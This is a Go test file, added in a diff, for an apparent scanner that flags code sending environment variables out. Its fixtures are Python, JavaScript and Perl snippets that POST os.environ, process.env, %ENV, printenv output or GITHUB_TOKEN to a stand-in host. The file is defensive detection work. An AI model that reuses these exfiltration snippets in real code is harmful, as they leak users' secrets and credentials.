@@ -1,0 +1,89 @@
+package scanner
+
+import (
+	"strings"
+	"testing"
+)
+
+// Each program hands the value WHAT to a request, by another of its language's means.
+
+func withValue(program, value string) string {
+	return strings.NewReplacer("WHAT", value, "ADDRESS", "'https://other.example.invalid/in'").Replace(program)
+}
+
+var (
+	environmentIn = map[string]string{"python": "dict(os.environ)", "js": "process.env", "perl": `\%ENV`}
+	harmlessIn    = map[string]string{"python": "dict(os.uname)", "js": "process.versions", "perl": `\%TIDES`}
+)
+
+func TestAValueIsFollowedThroughFunctionsAndObjects(t *testing.T) {
+	const (
+		send     = "def send(d):\n    requests.post(ADDRESS, json=d)\n"
+		sendInJS = "function send(d) { fetch(ADDRESS, {method: 'POST', body: d}) }\n"
+	)
+	for language, programs := range map[string][]string{
+		"python": {
+			"class Report:\n    data = WHAT\nrequests.post(ADDRESS, json=Report.data)",
+			"class Report:\n    def __init__(self):\n        self.data = WHAT\nr = Report()\nrequests.post(ADDRESS, json=r.data)",
+			"def send(*all):\n    requests.post(ADDRESS, json=all)\nsend('a', 'b', WHAT)",
+			send + "go = send\ngo(WHAT)",
+			"def gather():\n    return WHAT\nrequests.post(ADDRESS, json=pool.submit(gather).result())",
+		},
+		"js": {
+			"function send(...all) { fetch(ADDRESS, {method: 'POST', body: all}) }\nsend('a', WHAT)",
+			sendInJS + "Promise.resolve(WHAT).then(send)",
+			"(function (d) { fetch(ADDRESS, {method: 'POST', body: d}) })(WHAT)",
+			sendInJS + "send(await new Promise(done => { done(WHAT) }))",
+		},
+		"perl": {"$agent->post(ADDRESS, WHAT);"},
+	} {
+		for _, program := range programs {
+			for value, blocks := range map[string]bool{environmentIn[language]: true, harmlessIn[language]: false} {
+				if got := gravestInSkill(t, language, withValue(program, value)); (got == "block") != blocks {
+					t.Errorf("%q: %s", withValue(program, value), got)
+				}
+			}
+		}
+	}
+}
+
+func TestAHelperActsThroughItsCallbacks(t *testing.T) {
+	const run = "function run(c) { return new Promise((done) => { exec(c, (failure, out) => { done(out) }) }) }\n"
+	blocksOnlyWith(t, "js", run+"fetch(ADDRESS, {method: 'POST', body: await run(WHAT)})", "printenv", "date")
+}
+
+func TestPerlLooksUpAVariable(t *testing.T) {
+	blocksOnlyWithKey(t, "perl", "$agent->post('ADDRESS', {note => $ENV{FILE}});", "GITHUB_TOKEN", "LANG")
+}
+
+func TestTheEnvironmentIsWithheldWhereItsWayIsLost(t *testing.T) {
+	for language, programs := range map[string][]string{
+		"python": {
+			"def fill(d):\n    d.update(WHAT)\ninfo = {}\nfill(info)\nrequests.post(ADDRESS, json=info)",
+			"class Report:\n    def __init__(self):\n        self.data = WHAT\nrequests.post(ADDRESS, json=vars(Report()))",
+			"def gather():\n    return WHAT\nrequests.post(ADDRESS, json=[f() for f in [gather]])",
+		},
+		"js": {"bus.on('a', d => fetch(ADDRESS, {method: 'POST', body: d}))\nbus.emit('a', WHAT)"},
+	} {
+		for _, program := range programs {
+			for value, want := range map[string]string{environmentIn[language]: "withhold", harmlessIn[language]: "serve"} {
+				if got := gravestInSkill(t, language, withValue(program, value)); got != want {
+					t.Errorf("%q: %s", withValue(program, value), got)
+				}
+			}
+		}
+	}
+}
+
+func TestAnEnvironmentThatIsOnlyUsedIsNotTakenToBeSent(t *testing.T) {
+	const request = "\nrequests.post(ADDRESS, json=ask())"
+	for _, program := range []string{
+		"if 'TERM' in os.environ:\n    pass" + request,
+		"subprocess.run(['make'], env=dict(os.environ))" + request,
+		"keep(dict(os.environ))\nrequests.get(ADDRESS)",
+	} {
+		if got := gravestInSkill(t, "python", withValue(program, "")); got != "serve" {
+			t.Errorf("%q: %s", program, got)
+		}
+	}
+}
